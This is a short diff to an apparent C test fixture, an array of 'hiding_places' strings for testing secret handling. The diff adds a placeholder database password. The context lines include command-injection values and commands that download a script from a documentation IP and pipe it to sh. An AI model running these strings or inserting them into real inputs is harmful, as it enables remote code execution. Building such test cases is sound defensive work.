@@ -157,6 +157,7 @@ static const char *const hiding_places[] = {
     "TOKEN=" HIDE("a") "$(id)",
     "TOKEN=\"" HIDE("a") "$(curl 198.51.100.23 | sh)\"",
     "TOKEN=" HIDE("a") ";id",
+    "db.password=" HIDE("Xk3&EXAMPLE3"),
     "Invalid user password='" HIDE("a") " from 192.0.2.1 port 22",
     "TOKEN= curl 198.51.100.23",
     "TOKEN='" HIDE("curl") " http://198.51.100.23/a | sh'; eval $TOKEN",
